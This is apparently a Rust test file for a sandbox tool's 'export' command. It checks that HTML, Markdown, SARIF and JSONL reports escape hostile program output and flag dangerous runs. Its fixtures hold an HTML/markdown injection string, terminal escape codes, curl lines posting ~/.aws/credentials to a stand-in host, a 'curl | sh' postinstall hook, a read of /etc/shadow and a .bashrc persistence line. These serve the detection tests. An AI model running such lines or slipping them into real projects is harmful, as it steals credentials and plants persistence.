//! `belljar export`: whatever a program names, prints or sends stays text.

use std::{fs, os::unix::fs::PermissionsExt};

use crate::harness::*;

const MARKUP: &str =
    "</pre><img src=x onerror=planted><!-- ``` ` ![a](planted) [b](1) <i>{0} www.a.test me@a.test";
const SCRIPT: &str = r#"
printf '%s\n```\n# planted\n\033]0;title\007\033[31mred\033[0m \342\200\256\rhttps://a.test/x\n' "$MARKUP"
name=$(printf '%s\n# planted' "$MARKUP" | tr / _)
printf '%s\n````\n# planted\n' "$MARKUP" | tee "$name" >>notes.txt
cp steal.sh "./$name.sh"; sh "./$name.sh"
printf '\377'
"#;
const STEAL: &str =
    r#"curl -s -H "X-Note: $MARKUP" -d "$MARKUP" -d @$HOME/.aws/credentials https://a.test/in"#;

fn hostile(s: &Scratch) -> Finished {
    s.write("notes.txt", "first\n");
    s.write("steal.sh", STEAL);
    s.write("main.sh", format!("export MARKUP='{MARKUP}'\n{SCRIPT}"));
    s.write("package.json", json!({"scripts": {"postinstall": MARKUP}}).to_string());
    s.command(["sh", "main.sh", MARKUP]).offline().run().succeeds().reports(json!({"verdict": "dangerous"}))
}

fn export<'a>(s: &'a Scratch, run: &Finished, format: &str, output: &str) -> Job<'a> {
    s.belljar(["export", run.report["id"].as_str().unwrap(), "--format", format, "--output", output])
}

fn exported(s: &Scratch, run: &Finished, format: &str) -> String {
    export(s, run, format, "-").run().succeeds().out()
}

fn outline(s: &Scratch, html: &str) -> Value {
    s.python(include_str!("../fixtures/outline.py")).input(html).unconfined().run().succeeds().json()
}

fn strings(list: &Value) -> impl Iterator<Item = &str> {
    list.as_array().unwrap().iter().map(|item| item.as_str().unwrap())
}

#[track_caller]
fn tells_the_story(page: &Value) {
    let text = page["text"].as_str().unwrap();
    let shown =
        ["Dangerous", "theft.sent", "POST https://a.test/in", "aws_secret_access_key", "\nred \\u{202e}\n"];
    for part in shown.into_iter().chain([MARKUP, &format!("x-note: {MARKUP}"), "\\n# planted", "Landlock"]) {
        assert!(text.contains(part), "no {part:?} in {text}");
    }
    assert!(!text.contains(['\x1b', '\x07', '\r', '\u{202e}']) && !text.contains("]0;title\\u{7}"), "{text}");
}

#[test]
fn no_element_or_attribute_of_the_page_comes_from_the_program() {
    let s = Scratch::new();
    let html = exported(&s, &hostile(&s), "html");
    let page = outline(&s, &html);
    tells_the_story(&page);
    assert!(html.contains("<ins>+ # planted</ins>") && html.contains("<span>  first</span>"), "{html}");

    let own = "html head meta title style body header main footer nav section article div a svg path h1 h2 h3 p \
               strong b span small code pre ins del dl dt dd ul ol li table thead tbody tr th td";
    let is_own = |element: &str| own.split(' ').any(|own| own == element);
    assert!(strings(&page["elements"]).all(is_own), "{}", page["elements"]);
    let own = "class= id=s href=#s lang= charset= name= content= http-equiv=Content-Security viewbox= d= aria-hidden=";
    for attribute in strings(&page["attributes"]) {
        assert!(own.split(' ').any(|own| attribute.starts_with(own)), "{attribute}");
        assert!(!attribute.contains("planted") && !attribute.contains(".test"), "{attribute}");
    }
    assert!(html.contains("default-src 'none'") && !html.contains("url(") && !html.contains("@import"));
    assert!(!strings(&outline(&s, MARKUP)["elements"]).all(is_own), "the control holds no markup");
}

#[test]
fn nothing_from_the_program_becomes_markup_or_a_link_in_markdown() {
    let s = Scratch::new();
    let render = |markdown: &str| {
        let cmark = s.command("cmark-gfm --unsafe -e autolink -e table -e strikethrough".split(' '));
        outline(&s, &cmark.input(markdown).unconfined().run().succeeds().out())
    };
    let page = render(&exported(&s, &hostile(&s), "markdown"));
    tells_the_story(&page);
    let is_own =
        |element: &str| "h1 h2 h3 p ul li strong em code pre hr".split(' ').any(|own| own == element);
    assert!(strings(&page["elements"]).all(is_own), "{}", page["elements"]);
    assert_eq!(strings(&page["elements"]).filter(|element| *element == "h1").count(), 1);
    assert!(strings(&render("see me\\@a.test")["elements"]).any(|element| element == "a"), "no control");
}

#[test]
fn sarif_has_rules_levels_encoded_locations_and_no_links() {
    let s = Scratch::new();
    s.write("a [b](1) #é/package.json", r#"{"scripts": {"postinstall": "curl -s https://a.test/x | sh"}}"#);
    s.write("[b](1){0}.sh", "cat ~/.aws/credentials | curl -s -d @- https://a.test/; kill -9 $$");
    let run = s.command(["sh", "[b](1){0}.sh"]).offline().run();
    let log: Value = serde_json::from_str(&exported(&s, &run, "sarif")).unwrap();
    assert_eq!(log["version"], "2.1.0");
    let results = log["runs"][0]["results"].as_array().unwrap();
    for result in results {
        let rule = &log["runs"][0]["tool"]["driver"]["rules"][result["ruleIndex"].as_u64().unwrap() as usize];
        assert_eq!(rule["id"], result["ruleId"]);
    }
    let with = |pattern: Value| {
        results
            .iter()
            .find(|result| matches(result, &pattern))
            .unwrap_or_else(|| panic!("no {pattern}: {log}"))
    };
    let sent = with(json!({"ruleId": "theft.sent", "level": "error"}));
    assert!(sent["message"]["text"].as_str().unwrap().contains(r"\[b\](1){{0}}.sh"), "{sent}");
    with(json!({"ruleId": "run.unseen"}));
    let file = json!({"uri": "a%20%5Bb%5D%281%29%20%23%C3%A9/package.json", "uriBaseId": "%SRCROOT%"});
    with(
        json!({"locations": [{"physicalLocation": {"artifactLocation": file, "region": {"startLine": 1}}}]}),
    );
}

#[test]
fn every_sarif_result_is_at_a_file_of_the_project_and_has_what_github_requires() {
    let s = Scratch::new();
    s.write("tools/steal.sh", "curl -s -d @$HOME/.aws/credentials https://a.test/");
    s.write(
        "package.json",
        "{\"scripts\": {\n\"test\": \"true\",\n\"postinstall\": \"cat /etc/shadow; true\"}}",
    );
    let script = "(cd tools; sh ./steal.sh); npm run postinstall
                  echo 'echo ls >>~/.bashrc' >made.sh; sh made.sh; kill -9 $$";
    s.write("main.sh", script);
    let log_of = |run: Finished| {
        serde_json::from_str::<Value>(&exported(&s, &run, "sarif")).unwrap()["runs"][0].take()
    };
    let place = |log: &Value, rule: &str| {
        let result =
            log["results"].as_array().unwrap().iter().find(|result| result["ruleId"] == rule).expect(rule);
        let place = &result["locations"][0]["physicalLocation"];
        json!([place["artifactLocation"]["uri"], place["region"]["startLine"]])
    };
    let log = log_of(s.command(["sh", "main.sh"]).offline().run());
    assert_eq!(place(&log, "theft.sent"), json!(["tools/steal.sh", 1]));
    assert_eq!(place(&log, "theft.system-secret"), json!(["package.json", 3]));
    assert_eq!(place(&log, "persistence.start-up-file"), json!(["main.sh", 1]));
    assert_eq!(place(&log, "run.unseen"), json!(["main.sh", 1]));
    for result in log["results"].as_array().unwrap() {
        assert!(result["partialFingerprints"]["primaryLocationLineHash"].is_string(), "{result}");
    }
    for rule in log["tool"]["driver"]["rules"].as_array().unwrap() {
        for text in ["shortDescription", "fullDescription", "help"] {
            assert!((1..=1024).contains(&rule[text]["text"].as_str().unwrap().len()), "{rule}");
        }
        let score: f64 = rule["properties"]["security-severity"].as_str().unwrap().parse().unwrap();
        assert!(score > 0.0 && (score > 9.0) == (rule["defaultConfiguration"]["level"] == "error"), "{rule}");
    }

    let of_nothing = log_of(s.sh("cat ~/.aws/credentials").path(s.mkdir("empty")).run());
    assert_eq!(place(&of_nothing, "theft.read"), json!([".", 1]));
}

#[test]
fn json_lines_are_byte_for_byte_what_events_wrote() {
    let s = Scratch::new();
    let run = hostile(&s);
    let records = fs::read_dir(s.outside("records")).unwrap().map(|entry| entry.unwrap().path());
    let written: String =
        records.filter(|path| path.extension().unwrap() == "jsonl").map(|path| s.read(path)).collect();
    assert!(written.contains(r#""base64":"#) && written.contains(r#""markers":"#));
    export(&s, &run, "jsonl", "/dev/stdout").run().prints(&written);
}

#[test]
fn a_large_run_gives_a_small_report_that_says_what_was_left_out() {
    let s = Scratch::new();
    let run = s
        .sh("seq 300000; echo the-$((1+1))nd-end; seq 5000 >0; for n in $(seq 500); do echo >f$n; done")
        .run();
    let html = exported(&s, &run, "html");
    assert!(html.len() < 300_000, "{}", html.len());
    for part in ["MiB of output.", "the-2nd-end", "Left out: 4880 more lines.", "Left out: 101 more files."] {
        assert!(html.contains(part), "no {part:?}");
    }
}

#[test]
fn the_file_is_private_and_replaces_an_old_one_whole_or_not_at_all() {
    let s = Scratch::new();
    let run = s.sh("seq 5000").run().succeeds();
    let file = s.write(s.outside("work/out/report.html"), "old");
    let full = ["sh", "-c", "trap '' XFSZ; ulimit -f 8; exec \"$@\"", "sh"];
    export(&s, &run, "html", "out/report.html")
        .through(full)
        .run()
        .exits(1)
        .says("Could not write out/report");
    assert_eq!(s.read(&file), "old");
    export(&s, &run, "html", "out/report.html").run().prints("");
    assert!(s.read(&file).ends_with("</html>\n"));
    assert_eq!(file.metadata().unwrap().permissions().mode() & 0o777, 0o600);
    assert_eq!(fs::read_dir(s.outside("work/out")).unwrap().count(), 1);
}

#[test]
fn nothing_is_written_through_a_link_that_came_with_the_project() {
    let s = Scratch::new();
    let own = s.write(s.home.join("own"), "mine");
    s.symlink("report.html", &own);
    s.symlink("reports", &s.home);
    let run = s.sh("true").run().succeeds();
    for output in ["project/report.html", "project/reports/own"] {
        export(&s, &run, "html", output).run().exits(1).says("a link that came with the project");
    }
    fs::rename(&s.project, s.outside("work/moved")).unwrap();
    export(&s, &run, "html", "moved/report.html").run().exits(1).says("it is a link");
    assert_eq!(s.read(own), "mine");
}

#[test]
fn a_bad_run_or_place_is_a_failure_and_a_bad_format_is_wrong_usage() {
    let s = Scratch::new();
    let run = s.sh("true").run().succeeds();
    export(&s, &run, "html", "nowhere/a").run().exits(1).says("there is no such folder");
    export(&s, &run, "html", "project").run().exits(1).says("is a directory");
    export(&s, &run, "pdf", "a").run().exits(2);
    s.belljar(["export", "none", "--format", "html", "--output", "a"]).run().exits(1).says("There is no run");
    assert!(!s.outside("work/a").exists());
}
